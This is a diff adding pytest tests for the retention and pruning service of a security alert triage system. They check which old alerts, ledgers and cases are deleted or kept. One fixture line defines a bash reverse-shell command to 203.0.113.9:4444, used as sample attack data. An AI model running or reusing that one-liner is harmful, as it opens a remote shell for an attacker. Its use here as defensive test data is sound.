@@ -1,0 +1,152 @@
+import itertools
+from datetime import timedelta
+
+import pytest
+import zstandard
+from django.utils import timezone
+
+from aisoc.tenancy.models import Change
+from triage.formats.records import Alert, Unreadable
+from triage.models import (
+    Activity,
+    Block,
+    Case,
+    Episode,
+    Feedback,
+    Investigation,
+    LedgerEntry,
+    RejectedRecord,
+    Sighting,
+    Signature,
+    StoredAlert,
+)
+from triage.services import retention, work
+from triage.services.audit import audit
+from triage.services.ingest import ingest
+from triage.services.investigate import investigate_all, make_due
+from triage.services.show import describe
+from triage.store import blocks
+
+START, HOUR = 1_650_000_000, 3600
+SHELL = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"
+numbers = itertools.count(1)
+
+
+def alert(time, rule="Mail sign-in", **fields):
+    number = next(numbers)
+    fields = {"severity": "low", "host": "mail-01"} | fields
+    return Alert(number, "wazuh", time, rule, f"original-{number}-", number, **fields)
+
+
+def fill(tenant):
+    """Two days of routine, with one attack in the same block."""
+    routine = [alert(START + 3 * HOUR * turn + second) for turn in range(16) for second in range(3)]
+    attack = alert(START + 30 * HOUR, "Shell", severity="high", host="shop-01", command_line=SHELL)
+    ingest(tenant, [*routine, attack, Unreadable(99, "no JSON", "{")], "test")
+    investigate_all(tenant)
+
+
+def age(days=40):
+    then = timezone.now() - timedelta(days=days)
+    Investigation.objects.update(knowledge_as_of=then)
+    Case.objects.update(changed_at=then)
+    RejectedRecord.objects.update(received_at=then)
+
+
+def whole(episodes):
+    stored = list(StoredAlert.objects.filter(episode__in=episodes).order_by("pk"))
+    entries = LedgerEntry.objects.filter(investigation__episode__in=episodes).order_by("pk")
+    return blocks.load(episodes[0].tenant, stored), list(entries.values())
+
+
+def history():
+    kept = (Activity, Sighting, Signature, Episode, Case)
+    return [list(model.objects.order_by("pk").values()) for model in kept]
+
+
+@pytest.fixture
+def old(tenant):
+    fill(tenant)
+    age()
+
+
+def test_old_alerts_and_ledgers_go_while_open_cases_and_history_stay(operator, other_tenant, monkeypatch):
+    monkeypatch.setattr(blocks, "BLOCK_ALERTS", 7)
+    monkeypatch.setattr(retention, "BLOCKS_A_BATCH", 2)
+    tenant = operator.tenant
+    fill(tenant)
+    fill(other_tenant)
+    age()
+    kept = Episode.objects.filter(tenant=tenant, case__isnull=False)
+    expired = Episode.objects.filter(tenant=tenant, case=None)
+    others = Episode.objects.filter(tenant=other_tenant)
+    before, (alerts, _) = (whole(kept), whole(others), history()), whole(expired)
+    foreseen = retention.preview(tenant, 30)
+
+    pruned = retention.prune(operator, 30)
+
+    assert pruned == foreseen == retention.Pruned(len(alerts), expired.count(), 1)
+    assert (whole(kept), whole(others), history()) == before
+    assert whole(expired) == ([], [])
+    left = b"".join(zstandard.decompress(block.data) for block in Block.objects.filter(tenant=tenant))
+    assert not any(gone.original.encode() in left for gone in alerts)
+    report = audit(tenant)
+    assert (report.faults, report.pruned) == ([], pruned.ledgers)
+    assert describe(expired[0].investigation)["disposition"] == "dismiss"
+    assert retention.prune(operator, 30) == retention.Pruned()
+    assert Change.objects.get(action="retention.prune").detail["alerts"] == len(alerts)
+
+
+def test_an_old_file_triaged_today_gets_its_full_time(operator):
+    fill(operator.tenant)
+    assert retention.prune(operator, 30) == retention.Pruned()
+
+
+def test_what_was_routine_stays_routine(old, operator):
+    retention.prune(operator, 30)
+    ingest(operator.tenant, [alert(START + 50 * HOUR)], "test")
+    investigate_all(operator.tenant)
+    assert Episode.objects.latest("end").disposition == "dismiss"
+
+
+def test_a_pruned_episode_can_be_investigated_again(old, operator):
+    retention.prune(operator, 30)
+    assert make_due(Episode.objects.filter(case=None), "a test asked")
+    investigate_all(operator.tenant)
+    assert not Investigation.objects.exclude(notice="").exists()
+    assert audit(operator.tenant).faults == []
+
+
+def test_a_resolved_case_expires_but_for_the_ledger_that_an_analyst_judged(old, operator):
+    attack = Episode.objects.get(rule__title="Shell")
+    Case.objects.update(status=Case.Status.RESOLVED, changed_at=timezone.now())
+    retention.prune(operator, 30)
+    assert attack.alerts.exists()
+
+    age()
+    judged = Feedback.objects.create(
+        tenant=operator.tenant,
+        episode=attack,
+        investigation=attack.investigation,
+        verdict="attack",
+        known_at=timezone.now(),
+    )
+    retention.prune(operator, 30)
+    assert (StoredAlert.objects.count(), Block.objects.count()) == (0, 0)
+    assert set(LedgerEntry.objects.values_list("investigation", flat=True)) == {judged.investigation_id}
+
+
+def test_work_that_waits_keeps_its_episode(old, operator):
+    due, debated = Episode.objects.filter(case=None)[:2]
+    make_due(Episode.objects.filter(pk=due.pk), "a test asked")
+    Investigation.objects.filter(episode=debated).update(status=Investigation.Status.PENDING)
+    before = whole([due, debated])
+    assert retention.prune(operator, 30).alerts
+    assert whole([due, debated]) == before
+
+
+@pytest.mark.parametrize(("days", "prunes"), [(0, False), (50, False), (30, True)])
+def test_the_daily_job_follows_the_setting(old, settings, days, prunes):
+    settings.AISOC_RETENTION_DAYS = days
+    work.step("jobs")
+    assert Investigation.objects.exclude(pruned_at=None).exists() == prunes
